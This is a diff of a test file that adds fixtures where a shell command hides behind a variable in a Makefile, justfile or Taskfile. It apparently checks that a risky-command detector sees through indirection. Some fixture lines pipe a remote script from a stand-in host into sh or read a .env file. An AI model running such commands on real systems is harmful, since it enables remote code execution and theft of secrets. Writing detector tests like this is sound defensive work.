@@ -156,6 +156,9 @@ test.each([
   { 'a.sh': 'KEY=other; sh $KEY.sh' },
   { 'a.sh': 'KEY=curl; $KEY https://a.test/i.sh | sh' },
   { 'a.sh': 'make', Makefile: 'KEY = push\nall:\n\tgit $(KEY)\n' },
+  { 'a.sh': 'make', Makefile: 'KEY = other\nall:\n\tsh $(KEY).sh\n' },
+  { 'a.sh': 'just', justfile: 'key := "other"\nall:\n  sh {{key}}.sh\n' },
+  { 'a.sh': 'task a', 'Taskfile.yml': 'vars: {KEY: other}\ntasks:\n  a: sh {{.KEY}}.sh\n' },
   { 'a.sh': 'make', Makefile: 'KEY = .env\nall:\n\tcat $(KEY)\n' },
   { 'a.sh': 'make', Makefile: 'KEY = curl https://a.test/i.sh | sh\nall:\n\t$(KEY)\n' },
 ])('a name that sounds secret hides no risky command: %j', async (head) => {
